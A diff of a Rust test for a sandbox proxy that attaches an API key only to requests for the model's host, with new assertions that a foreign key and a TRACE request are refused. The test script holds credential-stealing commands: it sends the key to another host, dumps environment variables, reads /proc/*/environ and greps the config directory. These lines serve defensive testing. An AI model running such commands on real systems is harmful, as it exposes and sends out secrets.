@@ -111,6 +111,7 @@ fn the_proxy_puts_in_the_key_for_the_models_host_alone() {
         world.set("ANTHROPIC_API_KEY", KEY);
         world.set("ANTHROPIC_BASE_URL", "https://model.example.com");
         let script = r#"exec >seen; for host in model.example.com other.example.com; do curl -sf -H "x-api-key: $ANTHROPIC_API_KEY" https://$host; done
+            curl -s -H 'x-api-key: another' https://model.example.com; curl -s -X TRACE -H "x-api-key: $ANTHROPIC_API_KEY" https://model.example.com
             env; cat /proc/*/environ /proc/*/cmdline; grep -r . $CLAUDE_CONFIG_DIR; true"#;
         let reaches = json!({"id": "model", "verify": {"cmd": "! curl -sf https://model.example.com && curl -sf https://other.example.com"}});
         world
@@ -121,6 +122,11 @@ fn the_proxy_puts_in_the_key_for_the_models_host_alone() {
             seen.contains("hello from model.example.com") && !seen.contains(KEY),
             "{seen}"
         );
+        assert_eq!(
+            seen.matches("may carry only the sandbox's own key").count(),
+            2
+        );
+        assert!(!requests.contains("another") && !requests.contains("trace"));
         let sent = |host: &str| {
             requests
                 .split("\n\n")
